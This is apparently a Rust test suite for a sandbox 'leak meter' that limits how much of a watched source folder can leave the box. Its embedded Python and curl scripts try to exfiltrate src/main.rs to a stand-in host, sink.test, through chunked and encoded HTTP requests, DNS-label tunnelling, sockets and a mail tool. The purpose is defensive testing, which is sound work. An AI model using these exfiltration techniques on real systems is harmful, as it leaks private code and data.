//! The leak meter, in the way of hosts, tools and model routes.

use std::os::unix::net::UnixListener;

use crate::approvals::waiting;
use crate::breaker::scene::Scene;
use crate::gateway::provider::Provider;

const WATCH: &str = "[leak]\nwatch = ['work/src']\n[flow]\nmay_receive = ['host:ours.test']\n";
const REFUSES: &str = "ask_timeout_sec = 0";
const SOURCE: &str = "import base64, gzip, urllib.parse, zlib\nsource = open('src/main.rs', 'rb').read()\n";

/// A scene whose `src` is watched.
fn watched(policy: &str, tables: &str) -> Scene {
    let (scene, mut random) = (Scene::new(), fastrand::Rng::with_seed(6));
    let mut word = || (0..9).map(|_| random.lowercase()).collect::<String>();
    let lines: String = (0..200).map(|_| format!("let {} = {}(\"{}\");\n", word(), word(), word())).collect();
    scene.world.write("src/main.rs", lines);
    scene.rules("", policy, &format!("{WATCH}{tables}"));
    scene
}

#[test]
fn small_pieces_add_up_in_every_encoding_and_every_part_of_a_request() {
    let scene = watched(REFUSES, "");
    let ways = [
        "'/?q=' + urllib.parse.quote(piece, safe='')",
        "'/' + piece.hex()",
        "'/', None, {'X-Note': base64.b64encode(piece)}",
        "'/', json.dumps({'a': piece.decode()})",
        "'/', gzip.compress(piece), {'Content-Encoding': 'gzip'}",
        "'/', iter([piece[:16], piece[16:]])",
    ];
    for way in ways {
        let before = scene.https.lines().len();
        let script = format!(
            "{SOURCE}c = connect('sink.test')
for at in range(0, len(source), 32):
    piece = source[at:at + 32]
    c.request('POST', {way})
    reply = c.getresponse()
    reply.read()
    if reply.status != 200: break
say(at)"
        );
        let sent: usize = scene.python(&script).ok().stdout.trim().parse().unwrap();
        assert!((512..=2048).contains(&sent), "{way}: {sent}");
        assert_eq!(scene.https.lines().len() - before, sent / 32);
        scene.assert_all_refusals_have(&["the leak meter's limit is 1024", "may_receive"]);
    }
}

#[test]
fn files_are_read_before_the_box_starts_and_other_traffic_passes() {
    let scene = watched(REFUSES, "");
    let script = format!(
        "{SOURCE}os.remove('src/main.rs')
say(*(fetch(url, source)[0] for url in ['https://sink.test/', 'http://plain.test/', 'https://ours.test/']))
open('other', 'wb').write(b'other words. ' * 200000)
os.system('curl -s -T other https://sink.test/sized; curl -s --http1.1 -T - https://sink.test/chunked <other')"
    );
    scene.python(&script).ok().stdout_is("403 403 200\nokok");
    let lengths: Vec<_> = scene.https.requests().iter().map(|request| request["length"].clone()).collect();
    assert_eq!((lengths[1..].to_vec(), scene.plain.connections()), (vec![2_600_000.into(); 2], 0));
}

#[test]
fn g13_an_approval_past_the_limit_covers_only_what_was_shown() {
    let scene = watched("", "");
    let script = format!(
        "{SOURCE}for body in [source[:2000], source[:2000], b'hello', b' ' * 2000000 + source[3000:]]:
    say(fetch('https://sink.test/', body)[0])"
    );
    let (run, source) = (scene.python(&script).spawn(), scene.world.read("src/main.rs"));
    let step = waiting(&scene.world);
    assert!(
        step.text("detail").ends_with(&format!("\n\n{}", &source[..2000])) && scene.https.lines().is_empty()
    );
    step.approve(&[]).ok();
    waiting(&scene.world).decline(&[]).ok();
    let part = waiting(&scene.world);
    assert!(
        part.text("detail").contains("(one part of the body, after ")
            && part.text("detail").ends_with(&source[3000..])
    );
    part.decline(&[]).ok();
    run.finish().code(0).stdout_is("200\n403\n200\n403\n");
    let bodies: Vec<_> = scene.https.requests().iter().map(|request| request["body"].clone()).collect();
    assert_eq!(bodies, [&source[..2000], "hello"]);
}

#[test]
fn names_under_a_wildcard_are_metered_before_their_lookup() {
    let scene = watched(REFUSES, "");
    let script = format!(
        "{SOURCE}for at in range(0, len(source), 32):
    digits = source[at:at + 32].hex()
    if attempt(socket.create_connection, (f'{{digits[:32]}}.{{digits[32:]}}.wild.test', 443)) == 'failed': break
say(at)"
    );
    let sent: usize = scene.python(&script).ok().stdout.trim().parse().unwrap();
    assert!((512..=2048).contains(&sent), "{sent}");
    scene.assert_all_refusals_have(&["the leak meter's limit"]);
}

#[test]
fn what_cannot_be_inspected_is_refused_until_the_fix_is_made() {
    let scene = watched(REFUSES, "");
    let listener = UnixListener::bind(scene.world.path("../outside/host.sock")).unwrap();
    std::thread::spawn(move || drop(listener.accept()));
    let script = "
import lzma, zlib
unix, server = socket.socket(socket.AF_UNIX), socket.create_server(('127.0.0.1', 3063))
raw = lambda: echo(socket.create_connection(('raw.test', 7000)), b'\\0hello')
bodies = [(b'hello', 'br'), (zlib.compress(b'hello' * 9)[2:], 'deflate'), (lzma.compress(b'hello'), 'identity')]
statuses = [fetch('https://sink.test/', body, {'Content-Encoding': coding})[0] for body, coding in bodies]
say(*statuses, websocket('sink.test')[1], attempt(raw))
attempt(lambda: (unix.connect('../outside/host.sock'), unix.recv(1)))
say('tried')
input()";
    let named = "'host:sink.test', 'host:raw.test:7000', 'socket:outside/host.sock', 'publish:3063', ";
    for (named, expected, ways) in
        [("", "403 403 403 403 failed\n", 0), (named, "200 200 200 101 echoed\n", 1)]
    {
        let tables = WATCH.replace("'host:ours", &format!("{named}'host:ours"));
        scene.rules("sockets = ['outside/host.sock']\npublish = [3063]", REFUSES, &tables);
        let mut run = scene.python(script).spawn();
        assert_eq!(run.expect("tried"), expected);
        let _visitor = std::net::TcpStream::connect(("127.0.0.1", 3063));
        crate::support::wait_until("the visit", || !scene.world.events_of("publish").is_empty());
        run.send("\n");
        run.finish().code(0);
        assert_eq!(
            ["socket", "publish"].map(|kind| scene.world.targets(kind, "allow").len().min(1)),
            [ways; 2]
        );
        if named.is_empty() {
            assert_eq!(
                (scene.refusals().len(), scene.https.lines().len(), scene.raw.connections()),
                (7, 0, 0)
            );
            scene.assert_all_refusals_have(&["leak meter", "to may_receive"]);
        }
    }
}

#[test]
fn a_model_route_is_metered_only_if_it_takes_no_private_data() {
    let script = format!(
        "{SOURCE}text = source.decode()
say(model('hello')[0], model(text)[0], model('', 'responses/input_tokens', input=text)[0],
    model('hello', tools=[{{'type': 'web_search'}}])[0])"
    );
    for (private_data, expected, seen) in [(false, "200 403 403 403\n", 1), (true, "200 200 200 403\n", 3)] {
        let provider = Provider::usual();
        let more = format!("hosted_tools = ['web_search']\nprivate_data = {private_data}");
        let scene = watched(REFUSES, &provider.route("main", "openai", &more));
        scene.python(&script).ok().stdout_is(expected);
        assert_eq!(provider.seen().len(), seen);
        scene.assert_all_refusals_have(&["leak meter", "may_receive"]);
    }
}

#[test]
fn a_tools_arguments_share_the_limit_with_hosts() {
    let scene = watched("", "");
    scene.rules("", REFUSES, &format!("{WATCH}{}", scene.mail_tool()));
    let script = format!(
        "{SOURCE}mail = lambda text: 'sent' if '\"sent\"' in tool('send_mail', text=text.decode()) else 'refused'
say(mail(source[:400]), fetch('https://sink.test/', source[1000:1400])[0], mail(source[2000:2400]))"
    );
    scene.python(&script).ok().stdout_is("sent 200 refused\n");
    assert_eq!(scene.world.read("../outside/mail"), scene.world.read("src/main.rs")[..400]);
}

#[test]
fn a_watch_that_cannot_be_read_stops_the_run_before_it_starts() {
    let scene = Scene::new();
    scene.rules("", "", WATCH);
    let run = || scene.world.sh(&[], "touch ran").output();
    run().code(125).stderr_has("cannot watch").stderr_has("work/src").stderr_has("[leak]");
    let large = scene.world.write("src/large", "");
    std::fs::File::create(large).unwrap().set_len(300 << 20).unwrap();
    run().code(125).stderr_has("more than 256 MiB");
    assert!(!scene.world.exists("ran"));
}
